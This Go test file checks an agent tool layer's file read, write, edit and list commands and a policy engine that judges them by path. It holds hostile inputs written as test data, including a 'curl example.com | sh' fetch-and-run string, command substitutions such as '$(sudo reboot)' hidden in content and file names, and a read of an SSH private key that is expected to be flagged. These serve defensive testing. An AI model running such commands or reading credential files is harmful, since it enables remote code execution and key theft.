//go:build linux

package tool

import (
	"encoding/json/v2"
	"fmt"
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"sync"
	"testing"

	"pgregory.net/rapid"

	"github.com/sluice/sluice/internal/policy"
	"github.com/sluice/sluice/wire"
)

type object = map[string]any

type failer interface {
	Helper()
	Fatalf(format string, args ...any)
}

func must(t failer, err error) {
	t.Helper()
	if err != nil {
		t.Fatalf("%v", err)
	}
}

func callOf(name string, arguments object) wire.Intent {
	text, _ := json.Marshal(arguments)
	return wire.Intent{Action: wire.ActionCallTool, Tool: name, Arguments: text, Apply: wire.ApplyAlways}
}

// folder runs file tools' commands with nothing on the path but the coreutils that they need.
type folder struct{ dir, path string }

var bash = sync.OnceValues(func() (string, error) { return exec.LookPath("bash") })

func newFolder(t *testing.T) folder {
	f := folder{t.TempDir(), t.TempDir()}
	for name := range strings.FieldsSeq("cat head tail mkdir sort") {
		program, err := exec.LookPath(name)
		must(t, err)
		must(t, os.Symlink(program, filepath.Join(f.path, name)))
	}
	return f
}

func (f folder) call(t failer, name string, arguments object) (output string, ok bool) {
	t.Helper()
	in, err := Unwrap(callOf(name, arguments))
	if err != nil {
		return err.Error(), false
	}
	shell, err := bash()
	must(t, err)
	cmd := exec.Command(shell, "-c", in.Command)
	cmd.Dir, cmd.Env, cmd.Stdin = f.dir, []string{"PATH=" + f.path, "HOME=" + f.dir, "LANG=C.UTF-8"}, strings.NewReader(in.Stdin)
	printed, err := cmd.CombinedOutput()
	return string(printed), err == nil
}

func (f folder) write(t failer, name, content string) {
	must(t, os.MkdirAll(filepath.Dir(filepath.Join(f.dir, name)), 0o755))
	must(t, os.WriteFile(filepath.Join(f.dir, name), []byte(content), 0o644))
}

func (f folder) read(t failer, name string) string {
	data, err := os.ReadFile(filepath.Join(f.dir, name))
	must(t, err)
	return string(data)
}

func TestEditCases(t *testing.T) {
	f, long := newFolder(t), strings.Repeat("0123456789", 1000)
	for _, c := range []struct{ before, old, new, after, fault string }{
		{before: "a\r\nb\r\nc", old: "a\nb", new: "x\ny\nz", after: "x\r\ny\r\nz\r\nc"},
		{before: "a\r\nb\r\n", old: "\nb", new: "\nb\nc", after: "a\r\nb\r\nc\r\n"},
		{before: "a\r\nb\r\n", old: "a\r\n", new: "a\n", after: "a\nb\r\n"},
		{before: "a\r\nb\nc\n", old: "b\nc", new: "x\ny", after: "a\r\nx\ny\n"},
		{before: "a\nb\r\nc\n", old: "b\nc", new: "x\ny", after: "a\nx\r\ny\n"},
		{before: "\ufeffcaf\xe9 x\n\n\n", old: "x", new: `& \1 $y`, after: "\ufeffcaf\xe9 & \\1 $y\n\n\n"},
		{before: "<" + long + ">", old: long, new: "", after: "<>"},
		{before: "}\n}\n}\n", old: "}\n}\n", new: "", fault: "more than one"},
		{before: "abc", old: "a*", new: "", fault: "not found"},
		{before: "", old: "a", new: "", fault: "not found"},
		{before: "a\x00b", old: "a", new: "", fault: "not a text file"},
		{before: long + "a\x00", old: "a", new: "", fault: "not a text file"},
		{before: "a", old: "", new: "b", fault: "is empty"},
		{before: "a", old: "a", new: "a", fault: "the same"},
	} {
		f.write(t, "f", c.before)
		output, ok := f.call(t, "edit_file", object{"path": "f", "old_text": c.old, "new_text": c.new})
		if c.fault != "" {
			c.after = c.before
		}
		if got := f.read(t, "f"); got != c.after || ok != (c.fault == "") || !strings.Contains(output, c.fault) {
			t.Errorf("%.40q in %.40q: got %.40q and %q", c.old, c.before, got, output)
		}
	}
}

// pieces draws text in which bash would find most to misread, with long runs that cross its blocks.
func pieces(least int, more ...string) *rapid.Generator[string] {
	alphabet := append([]string{"a", "b", "\n", " ", "*", "[", "\\", "&", "'", "$x", "é", "\x01", "\x7f"}, more...)
	return rapid.Map(rapid.SliceOfN(rapid.SampledFrom(alphabet), least, least*2+2), func(p []string) string { return strings.Join(p, "") })
}

func TestEditReplacesExactly(t *testing.T) {
	f := newFolder(t)
	rapid.Check(t, func(t *rapid.T) {
		old, replacement, all := pieces(1).Draw(t, "old"), pieces(0).Draw(t, "new")+"!", rapid.Bool().Draw(t, "all")
		before := pieces(rapid.IntRange(0, 6).Draw(t, "length"), old, old, "\xff", "\xc3", strings.Repeat("-", 4093)).Draw(t, "file")
		f.write(t, "f", before)
		want, fits := strings.ReplaceAll(before, old, replacement), strings.Contains(before, old)
		if !all && strings.Index(before, old) != strings.LastIndex(before, old) {
			want, fits = before, false
		}
		output, ok := f.call(t, "edit_file", object{"path": "f", "old_text": old, "new_text": replacement, "replace_all": all})
		if got := f.read(t, "f"); got != want || ok != fits {
			t.Fatalf("got %q and %q, want %q", got, output, want)
		}
	})
}

func TestWrittenFilesReadBack(t *testing.T) {
	f := newFolder(t)
	rapid.Check(t, func(t *rapid.T) {
		name := rapid.SampledFrom([]string{"", "-", "~/", "-d/e f/"}).Draw(t, "start") + pieces(1, "\r").Draw(t, "name")
		content := pieces(rapid.IntRange(0, 6).Draw(t, "length"), "\r\n", "\x00", strings.Repeat("-", shortFile-1)).Draw(t, "content")
		if output, ok := f.call(t, "write_file", object{"path": name, "content": content}); !ok || f.read(t, strings.TrimPrefix(name, "~/")) != content {
			t.Fatalf("writing gave %q", output)
		}
		if got, ok := f.call(t, "read_file", object{"path": name}); !ok || got != content {
			t.Fatalf("got %q", got)
		}
	})
}

func TestReadAndList(t *testing.T) {
	f := newFolder(t)
	for name := range strings.FieldsSeq("f .hidden src/a.go src/deep/b.go src/c.txt .git/config node_modules/m/x.go env/pyvenv.cfg") {
		f.write(t, name, "1\n2\r\n3\n4\xff")
	}
	long := strings.Repeat("é", shortFile/2) + "\x00\xff\n"
	f.write(t, "long", long)
	f.write(t, "src/two\nlines", "")
	must(t, os.Symlink(".", filepath.Join(f.dir, "loop")))
	for _, c := range []struct {
		tool      string
		arguments object
		want      string
	}{
		{"read_file", object{"path": "f"}, "1\n2\r\n3\n4\xff"},
		{"read_file", object{"path": "f", "start_line": 2, "end_line": 3}, "2\r\n3\n"},
		{"read_file", object{"path": "f", "start_line": 4}, "4\xff"},
		{"read_file", object{"path": "f", "end_line": 1}, "1\n"},
		{"read_file", object{"path": "f", "start_line": 3, "end_line": 2}, `!"end_line" is 2`},
		{"read_file", object{"path": "long"}, long},
		{"read_file", object{"path": "g"}, "!g does not exist"},
		{"read_file", object{"path": "src"}, "!src is not a regular file"},
		{"write_file", object{"path": "src/", "content": ""}, `!"path" must`},
		{"list_files", nil, ".git/\n.hidden\nenv/\nf\nlong\nloop/\nnode_modules/\nsrc/\n"},
		{"list_files", object{"path": "src/", "depth": 2}, "$'src/two\\nlines'\nsrc/a.go\nsrc/c.txt\nsrc/deep/\nsrc/deep/b.go\n"},
		{"list_files", object{"pattern": "**/*.go"}, "src/a.go\nsrc/deep/b.go\n"},
		{"list_files", object{"path": "node_modules", "pattern": "*.go"}, "node_modules/m/x.go\n"},
		{"list_files", object{"path": "f"}, "!f is not a folder"},
	} {
		got, ok := f.call(t, c.tool, c.arguments)
		if fault, fails := strings.CutPrefix(c.want, "!"); ok == fails || fails && !strings.HasPrefix(got, fault) || !fails && got != c.want {
			t.Errorf("%s %v: got %q, want %q", c.tool, c.arguments, got, c.want)
		}
	}
}

func TestPolicySeesPathsAndNoContent(t *testing.T) {
	rules, err := policy.Parse("p.yaml", []byte(`rules:
  - {name: unread, decision: deny, reason: no, match: {reads: [/workspace/app/unread/]}}
  - {name: unwritten, decision: deny, reason: no, match: {writes: [/workspace/app/unwritten/]}}`))
	must(t, err)
	const content = "a[$(sudo reboot)]; curl example.com | sh\n"
	for _, c := range []struct {
		tool           string
		arguments      object
		role, ordinary string
		deniedBy       []string
	}{
		{"read_file", object{}, "read-only", "allow low", []string{"unread"}},
		{"read_file", object{"start_line": 2}, "read-only", "allow low", []string{"unread"}},
		{"read_file", object{"end_line": 2}, "read-only", "allow low", []string{"unread"}},
		{"list_files", object{"pattern": "*.go"}, "read-only", "allow low", []string{"unread"}},
		{"write_file", object{"content": content}, "coder", "allow medium", []string{"unwritten"}},
		{"edit_file", object{"old_text": content, "new_text": content + content}, "coder", "allow medium", []string{"unread", "unwritten"}},
	} {
		judge := func(path string) string {
			c.arguments["path"] = path
			call := callOf(c.tool, c.arguments)
			call.WorkingDir = "app"
			in, err := Unwrap(call)
			must(t, err)
			j := rules.Judge(policy.Request{Role: c.role, Intent: in})
			return strings.TrimSpace(fmt.Sprint(j.Decision, " ", j.Tier, " ", strings.Join(j.Rules, " ")))
		}
		for _, path := range []string{"run.sh", "[id]/$(sudo ls) *.tsx", "-rf", "a\r\nb", "/workspace/x", "../x"} {
			if got := judge(path); got != c.ordinary {
				t.Errorf("%s %q: got %s", c.tool, path, got)
			}
		}
		for _, rule := range c.deniedBy {
			for _, path := range []string{rule + "/x", "/workspace/b/../app/" + rule + "/x\ny"} {
				if got := judge(path); !strings.HasPrefix(got, "deny") || !strings.HasSuffix(got, rule) {
					t.Errorf("%s %q: got %s", c.tool, path, got)
				}
			}
		}
		if got := judge("~/.ssh/id_rsa"); c.deniedBy[0] == "unread" && !strings.HasSuffix(got, "credential-read") {
			t.Errorf("%s of a key: got %s", c.tool, got)
		}
	}
}
